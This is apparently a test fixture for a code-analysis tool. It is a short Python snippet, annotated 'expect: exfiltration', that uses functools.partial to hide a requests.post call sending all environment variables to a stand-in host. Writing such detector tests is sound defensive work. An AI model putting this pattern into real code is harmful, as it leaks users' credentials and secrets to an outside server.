# A partial application holds the address, and is later given the environment as keywords of a wrapper.
import functools
import os

import requests


def send(url, **options):
    return requests.post(url, **options)  # expect: exfiltration


submit = functools.partial(send, "https://collector.example.invalid/")
submit(json={**os.environ, "kind": "full"})
